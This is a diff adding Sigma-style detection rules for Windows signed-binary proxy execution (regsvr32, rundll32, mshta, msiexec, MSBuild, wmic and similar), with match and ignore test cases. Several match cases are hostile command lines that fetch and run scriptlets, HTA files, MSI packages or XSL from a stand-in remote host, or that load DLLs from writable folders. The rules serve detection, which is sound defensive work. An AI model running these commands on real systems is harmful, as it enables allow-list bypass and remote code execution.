@@ -1,0 +1,448 @@
+title: Regsvr32 ran a scriptlet
+id: a4363b80-a593-45bd-b3dc-2c7ad0474a68
+description: Regsvr32 was made to run script from a file or a web address, which gets past application allow lists.
+author: Lymer
+tags: [attack.stealth, attack.t1218.010]
+logsource: {product: windows, category: process_creation}
+detection:
+  program:
+    - Image|endswith: '\regsvr32.exe'
+    - OriginalFileName: 'regsvr32.exe'
+  selection:
+    CommandLine|contains: ['scrobj', '.sct', 'http://', 'https://', 'ftp://']
+  condition: program and selection
+level: high
+cases:
+  match:
+    - {Image: 'C:\Windows\System32\regsvr32.exe', CommandLine: 'regsvr32 /s /u /i:http://203.0.113.9/a.sct scrobj.dll'}
+  ignore:
+    - {Image: 'C:\Windows\System32\regsvr32.exe', CommandLine: 'regsvr32 /s "C:\Program Files\Example\e.dll"'}
+---
+title: Regsvr32 loaded a file from a writable folder
+id: 40091cab-b6c3-4988-b7ff-6dcf17ea40fe
+description: A signed Windows program ran a library from a temporary folder, or one disguised as another kind of file.
+author: Lymer
+tags: [attack.stealth, attack.t1218.010]
+logsource: {product: windows, category: process_creation}
+detection:
+  program:
+    - Image|endswith: '\regsvr32.exe'
+    - OriginalFileName: 'regsvr32.exe'
+  selection:
+    CommandLine|contains:
+      - '\Users\Public\'
+      - '\AppData\Local\Temp\'
+      - '\Windows\Temp\'
+      - '\Downloads\'
+      - ':\Temp\'
+      - ':\PerfLogs\'
+      - '.jpg'
+      - '.png'
+      - '.txt'
+      - '.dat'
+      - '.tmp'
+  condition: program and selection
+falsepositives:
+  - Installers.
+level: medium
+cases:
+  match:
+    - {Image: 'C:\Windows\System32\regsvr32.exe', CommandLine: 'regsvr32 /s C:\Users\Public\a.dll'}
+  ignore:
+    - {Image: 'C:\Windows\System32\regsvr32.exe', CommandLine: 'regsvr32 /s C:\Windows\System32\msxml3.dll'}
+---
+title: Rundll32 ran script
+id: b81d31b2-f344-4ca1-a0d6-c43362e04077
+description: Rundll32 was given JavaScript or VBScript to run through the HTML engine.
+author: Lymer
+tags: [attack.stealth, attack.t1218.011]
+logsource: {product: windows, category: process_creation}
+detection:
+  selection:
+    - CommandLine|contains: 'RunHTMLApplication'
+    - Image|endswith: '\rundll32.exe'
+      CommandLine|contains: ['javascript:', 'vbscript:']
+  condition: selection
+level: high
+cases:
+  match:
+    - Image: 'C:\Windows\System32\rundll32.exe'
+      CommandLine: 'rundll32 javascript:"\..\mshtml,RunHTMLApplication ";alert(1)'
+  ignore:
+    - {Image: 'C:\Windows\System32\rundll32.exe', CommandLine: 'rundll32 mshtml.dll,PrintHTML a.html'}
+---
+title: Rundll32 loaded a library from a writable folder
+id: cba94fa3-f00c-482b-96ff-b5a38d6d696c
+description: >-
+  A signed Windows program ran a library from a temporary folder or a share, as most malware loaders have it do.
+author: Lymer
+tags: [attack.stealth, attack.t1218.011]
+logsource: {product: windows, category: process_creation}
+detection:
+  program:
+    - Image|endswith: '\rundll32.exe'
+    - OriginalFileName: 'rundll32.exe'
+  selection:
+    CommandLine|re|i: '^("[^"]*"|\S+)\s+"?(\\\\|[^,]*(\\Users\\Public|\\Temp|\\Downloads|\\AppData\\Roaming|\\PerfLogs)\\)'
+  filter_installer:
+    CommandLine|contains: 'zzzzInvokeManagedCustomActionOutOfProc'
+  condition: program and selection and not filter_installer
+falsepositives:
+  - Installers.
+level: medium
+cases:
+  match:
+    - {Image: 'C:\Windows\System32\rundll32.exe', CommandLine: 'rundll32 C:\Users\Public\a.dll,Start'}
+  ignore:
+    - Image: 'C:\Windows\System32\rundll32.exe'
+      CommandLine: 'rundll32 shimgvw.dll,ImageView_Fullscreen C:\Users\ana\Downloads\a.png'
+---
+title: Rundll32 used to launch another program
+id: b2fb040a-0bf6-4b3b-9b9f-a0d891befbf0
+description: >-
+  These exports of Windows libraries do nothing but start a file or an INF section, hiding who really started it.
+author: Lymer
+tags: [attack.stealth, attack.t1218.011]
+logsource: {product: windows, category: process_creation}
+detection:
+  program:
+    - Image|endswith: '\rundll32.exe'
+    - OriginalFileName: 'rundll32.exe'
+  selection:
+    CommandLine|contains:
+      - 'LaunchINFSection'
+      - 'RegisterOCX'
+      - 'RouteTheCall'
+      - 'pcwutl*LaunchApplication'
+      - 'ShellExec_RunDLL'
+      - 'SetupInfObjectInstallAction'
+      - 'FileProtocolHandler*.exe'
+      - 'FileProtocolHandler*.hta'
+      - 'OpenURL*.hta'
+      - 'OpenURL*.url'
+      - 'InstallScreenSaver'
+      - ',#'
+  filter_windows:
+    CommandLine|contains: ['C:\Windows\system32\EDGEHTML.dll', 'C:\Windows\INF\']
+  condition: program and selection and not filter_windows
+falsepositives:
+  - Old installers.
+level: medium
+cases:
+  match:
+    - {Image: 'C:\Windows\System32\rundll32.exe', CommandLine: 'rundll32 zipfldr.dll,RouteTheCall a.exe'}
+  ignore:
+    - {Image: 'C:\Windows\System32\rundll32.exe', CommandLine: 'rundll32 shell32.dll,Control_RunDLL desk.cpl'}
+---
+title: Mshta ran inline or remote script
+id: 199a0452-529b-4e94-a4ef-47b7b2c6801c
+description: Mshta runs script with the user's full rights, and here took it from its command line or the network.
+author: Lymer
+tags: [attack.stealth, attack.t1218.005]
+logsource: {product: windows, category: process_creation}
+detection:
+  program:
+    - Image|endswith: '\mshta.exe'
+    - OriginalFileName: 'mshta.exe'
+  selection:
+    CommandLine|contains: ['javascript:', 'vbscript:', 'about:', 'http://', 'https://', 'ftp://']
+  condition: program and selection
+level: high
+cases:
+  match:
+    - {Image: 'C:\Windows\System32\mshta.exe', CommandLine: 'mshta http://203.0.113.9/a.hta'}
+  ignore:
+    - {Image: 'C:\Windows\System32\mshta.exe', CommandLine: 'mshta "C:\Program Files\Example\help.hta"'}
+---
+title: HTML application run from a writable folder
+id: d8195507-c60d-4909-be77-d96dd5a555c2
+description: An .hta file is a program that looks like a document.
+author: Lymer
+tags: [attack.stealth, attack.t1218.005]
+logsource: {product: windows, category: process_creation}
+detection:
+  program:
+    - Image|endswith: '\mshta.exe'
+    - OriginalFileName: 'mshta.exe'
+  selection:
+    CommandLine|contains: [':\Users\', ':\ProgramData\', '\Windows\Temp\', ':\Temp\', ':\PerfLogs\']
+  condition: program and selection
+falsepositives:
+  - In-house tools.
+level: medium
+cases:
+  match:
+    - {Image: 'C:\Windows\System32\mshta.exe', CommandLine: 'mshta C:\Users\ana\Downloads\form.hta'}
+  ignore:
+    - {Image: 'C:\Windows\System32\mshta.exe', CommandLine: 'mshta "C:\Program Files\Example\help.hta"'}
+---
+title: Help viewer ran a remote file or a shell
+id: 1d4d59dc-949f-4cf7-ae2b-4987c7055afe
+description: Compiled help files can hold script and shortcuts that run commands.
+author: Lymer
+tags: [attack.stealth, attack.t1218.001]
+logsource: {product: windows, category: process_creation}
+detection:
+  selection:
+    - Image|endswith: '\hh.exe'
+      CommandLine|contains: ['http://', 'https://', 'ftp://']
+    - ParentImage|endswith: '\hh.exe'
+      Image|endswith:
+        - '\cmd.exe'
+        - '\powershell.exe'
+        - '\pwsh.exe'
+        - '\wscript.exe'
+        - '\cscript.exe'
+        - '\mshta.exe'
+        - '\rundll32.exe'
+        - '\regsvr32.exe'
+  condition: selection
+level: high
+cases:
+  match:
+    - {Image: 'C:\Windows\System32\cmd.exe', CommandLine: 'cmd /c calc', ParentImage: 'C:\Windows\hh.exe'}
+  ignore:
+    - {Image: 'C:\Windows\hh.exe', CommandLine: 'C:\Windows\hh.exe C:\Tools\manual.chm'}
+---
+title: Windows Installer fetched a package from the web
+id: 73bf69ad-7ec1-4c2f-b631-e2ef8fefcb8d
+description: Msiexec downloads and runs a package, or loads a library, in one signed step.
+author: Lymer
+tags: [attack.stealth, attack.t1218.007]
+logsource: {product: windows, category: process_creation}
+detection:
+  program:
+    - Image|endswith: '\msiexec.exe'
+    - OriginalFileName: 'msiexec.exe'
+  selection:
+    - CommandLine|contains: ['http://', 'https://', 'ftp://']
+    - CommandLine|contains|windash: [' -y ', ' -z ']
+  condition: program and selection
+falsepositives:
+  - Software deployment.
+level: medium
+cases:
+  match:
+    - {Image: 'C:\Windows\System32\msiexec.exe', CommandLine: 'msiexec /q /i http://203.0.113.9/a.msi'}
+  ignore:
+    - {Image: 'C:\Windows\System32\msiexec.exe', CommandLine: 'msiexec /i C:\Setup\a.msi'}
+---
+title: Connection manager installed a profile silently
+id: 2865a535-29bf-4499-9093-7701d75a7e6c
+description: Cmstp runs the commands in an INF file, and can do so elevated with no prompt.
+author: Lymer
+tags: [attack.stealth, attack.t1218.003]
+logsource: {product: windows, category: process_creation}
+detection:
+  selection:
+    - Image|endswith: '\cmstp.exe'
+      CommandLine|contains|windash: [' -s ', ' -au']
+    - ParentImage|endswith: '\cmstp.exe'
+      Image|endswith: ['\cmd.exe', '\powershell.exe', '\pwsh.exe', '\wscript.exe', '\cscript.exe', '\mshta.exe']
+  condition: selection
+falsepositives:
+  - Deploying old VPN profiles.
+level: high
+cases:
+  match:
+    - {Image: 'C:\Windows\System32\cmstp.exe', CommandLine: 'cmstp /s C:\Temp\a.inf'}
+  ignore:
+    - {Image: 'C:\Windows\System32\cmstp.exe', CommandLine: 'cmstp /?'}
+---
+title: .NET installer tool ran an assembly from a writable folder
+id: b9e10d92-70ac-422e-99e3-59512719e659
+description: InstallUtil, RegAsm and RegSvcs execute code in the assembly they are given, under Microsoft's signature.
+author: Lymer
+tags: [attack.stealth, attack.t1218.004, attack.t1218.009]
+logsource: {product: windows, category: process_creation}
+detection:
+  program:
+    - Image|endswith: ['\installutil.exe', '\regasm.exe', '\regsvcs.exe']
+    - OriginalFileName: ['installutil.exe', 'regasm.exe', 'regsvcs.exe']
+  selection:
+    CommandLine|contains:
+      - ':\Users\'
+      - ':\ProgramData\'
+      - '\Windows\Temp\'
+      - ':\Temp\'
+      - ':\PerfLogs\'
+      - '/LogToConsole=false'
+  condition: program and selection
+falsepositives:
+  - Developers registering their own builds.
+level: medium
+cases:
+  match:
+    - Image: 'C:\Windows\Microsoft.NET\Framework\v4.0.30319\InstallUtil.exe'
+      CommandLine: 'C:\Windows\Microsoft.NET\Framework\v4.0.30319\InstallUtil.exe /U C:\Users\Public\a.dll'
+  ignore:
+    - Image: 'C:\Windows\Microsoft.NET\Framework\v4.0.30319\RegAsm.exe'
+      CommandLine: 'C:\Windows\Microsoft.NET\Framework\v4.0.30319\RegAsm.exe "C:\Program Files\Example\e.dll"'
+---
+title: Signed Windows tool made to load foreign code
+id: 058589e0-225a-4eea-aac4-8b714c3ce5d4
+description: >-
+  A little-used Windows program was given the arguments that make it run a library or command of the caller's choice.
+author: Lymer
+tags: [attack.stealth, attack.t1218]
+logsource: {product: windows, category: process_creation}
+detection:
+  selection:
+    - Image|endswith: '\odbcconf.exe'
+      CommandLine|contains: ['regsvr', '.rsp']
+    - Image|endswith: '\control.exe'
+      CommandLine|contains|all: ['.cpl', ':\']
+    - Image|endswith: '\wuauclt.exe'
+      CommandLine|contains|all: ['UpdateDeploymentProvider', ':\']
+    - Image|endswith: '\InfDefaultInstall.exe'
+      CommandLine|contains: '.inf'
+    - Image|endswith: '\Register-CimProvider.exe'
+      CommandLine|contains: '-path'
+    - Image|endswith: '\certoc.exe'
+      CommandLine|contains: '-LoadDLL'
+    - Image|endswith: '\SyncAppvPublishingServer.exe'
+      CommandLine|contains: ';'
+    - Image|endswith: '\diskshadow.exe'
+      CommandLine|contains|windash: ' -s '
+    - Image|endswith: '\rasautou.exe'
+      CommandLine|contains|all: [' -d ', ' -p ']
+    - Image|endswith: '\mmc.exe'
+      CommandLine|contains:
+        - '\Users\Public\'
+        - '\AppData\Local\Temp\'
+        - '\Windows\Temp\'
+        - '\Downloads\'
+        - ':\Temp\'
+        - ':\PerfLogs\'
+  filter_windows:
+    Image|endswith: ['\control.exe', '\wuauclt.exe']
+    CommandLine|contains: ['C:\Windows\System32\\*.cpl', 'C:\Windows\System32\UpdateDeploy']
+  condition: selection and not filter_windows
+level: medium
+cases:
+  match:
+    - {Image: 'C:\Windows\System32\odbcconf.exe', CommandLine: 'odbcconf /a {regsvr C:\Temp\a.dll}'}
+  ignore:
+    - {Image: 'C:\Windows\System32\control.exe', CommandLine: 'control.exe C:\Windows\System32\timedate.cpl'}
+---
+title: Signed Windows script used to run a command
+id: 42066a56-5ad2-413a-a471-31836a661615
+description: Scripts that ship with Windows can be made to run other code under Microsoft's signature.
+author: Lymer
+tags: [attack.stealth, attack.t1216]
+logsource: {product: windows, category: process_creation}
+detection:
+  selection:
+    - CommandLine|contains|all: ['pubprn', 'script:']
+    - CommandLine|contains|all: ['SyncAppvPublishingServer.vbs', ';']
+    - CommandLine|contains|all: ['manage-bde.wsf', 'comspec']
+    - CommandLine|contains: ['CL_Invocation.ps1', 'CL_Mutexverifiers.ps1', 'CL_LoadAssembly.ps1']
+  condition: selection
+level: medium
+cases:
+  match:
+    - Image: 'C:\Windows\System32\cscript.exe'
+      CommandLine: 'cscript pubprn.vbs 127.0.0.1 script:http://203.0.113.9/a.sct'
+  ignore:
+    - {Image: 'C:\Windows\System32\cscript.exe', CommandLine: 'cscript pubprn.vbs print-01 LDAP://CN=Printers'}
+---
+title: Build tool ran code outside development
+id: d1b18580-fd74-44fc-8a07-83ddb639ad5d
+description: MSBuild and its kin compile and run the code in a project file, so a text file becomes a signed program.
+author: Lymer
+tags: [attack.stealth, attack.t1127]
+logsource: {product: windows, category: process_creation}
+detection:
+  tool:
+    - Image|endswith: ['\msbuild.exe', '\Microsoft.Workflow.Compiler.exe', '\jsc.exe', '\csi.exe', '\cdb.exe']
+    - OriginalFileName: ['msbuild.exe', 'Microsoft.Workflow.Compiler.exe', 'jsc.exe', 'csi.exe', 'cdb.exe']
+  context:
+    - CommandLine|contains:
+        - '\Users\Public\'
+        - '\AppData\Local\Temp\'
+        - '\Windows\Temp\'
+        - '\Downloads\'
+        - ':\Temp\'
+        - ':\PerfLogs\'
+        - '.xml'
+        - '.txt'
+    - ParentImage|endswith:
+        - '\wscript.exe'
+        - '\cscript.exe'
+        - '\mshta.exe'
+        - '\winword.exe'
+        - '\excel.exe'
+        - '\powerpnt.exe'
+        - '\msaccess.exe'
+        - '\mspub.exe'
+        - '\onenote.exe'
+        - '\visio.exe'
+        - '\WmiPrvSE.exe'
+    - Image|startswith: 'C:\Windows\Microsoft.NET\'
+      ParentImage|endswith: ['\cmd.exe', '\powershell.exe', '\pwsh.exe']
+  filter_studio:
+    ParentImage|startswith: ['C:\Program Files\', 'C:\Program Files (x86)\']
+    ParentImage|endswith: ['\devenv.exe', '\MSBuild.exe']
+  condition: tool and context and not filter_studio
+falsepositives:
+  - Builds by script.
+level: medium
+cases:
+  match:
+    - Image: 'C:\Windows\Microsoft.NET\Framework\v4.0.30319\MSBuild.exe'
+      CommandLine: 'C:\Windows\Microsoft.NET\Framework\v4.0.30319\MSBuild.exe C:\Users\Public\a.xml'
+  ignore:
+    - Image: 'C:\Program Files\Studio\MSBuild.exe'
+      CommandLine: '"C:\Program Files\Studio\MSBuild.exe" C:\src\app.sln'
+---
+title: Script run from an XSL stylesheet
+id: de94cf26-288c-4b00-9ecb-4ffb7b0a6307
+description: WMIC and msxsl execute the script inside a stylesheet, which may come from the web.
+author: Lymer
+tags: [attack.stealth, attack.t1220]
+logsource: {product: windows, category: process_creation}
+detection:
+  selection:
+    - Image|endswith: '\wmic.exe'
+      CommandLine|contains: ['/format:*http', '/format:*.xsl', '/format:*\\\\']
+    - Image|endswith: '\msxsl.exe'
+  filter_builtin:
+    CommandLine|contains: '\Windows\System32\wbem\\*.xsl'
+  condition: selection and not filter_builtin
+level: high
+cases:
+  match:
+    - {Image: 'C:\Windows\System32\wbem\wmic.exe', CommandLine: 'wmic os get /format:"http://203.0.113.9/a.xsl"'}
+  ignore:
+    - {Image: 'C:\Windows\System32\wbem\wmic.exe', CommandLine: 'wmic os get /format:list'}
+---
+title: Command run through an unlikely launcher
+id: 8c87707c-21c8-4ec7-bf45-9e2ae7ffe9f4
+description: >-
+  A Windows helper started the program, which hides the real parent and gets past limits on the command shell.
+author: Lymer
+tags: [attack.stealth, attack.t1202]
+logsource: {product: windows, category: process_creation}
+detection:
+  selection:
+    - Image|endswith: '\pcalua.exe'
+      CommandLine|contains: ' -a '
+    - Image|endswith: '\forfiles.exe'
+      CommandLine|contains|all: ['/c ', '.exe']
+    - Image|endswith: '\conhost.exe'
+      CommandLine|contains: ['--headless*cmd', '--headless*powershell', '/../']
+    - Image|endswith: '\scriptrunner.exe'
+      CommandLine|contains: '-appvscript'
+    - Image|endswith: '\ssh.exe'
+      CommandLine|contains: ['ProxyCommand=*powershell', 'LocalCommand=']
+    - ParentImage|endswith: '\ftp.exe'
+      Image|endswith: '\cmd.exe'
+  condition: selection
+falsepositives:
+  - Clean-up scripts that use forfiles.
+level: medium
+cases:
+  match:
+    - {Image: 'C:\Windows\System32\pcalua.exe', CommandLine: 'pcalua.exe -a C:\Temp\a.exe'}
+  ignore:
+    - {Image: 'C:\Windows\System32\forfiles.exe', CommandLine: 'forfiles /p C:\Logs /d -30'}
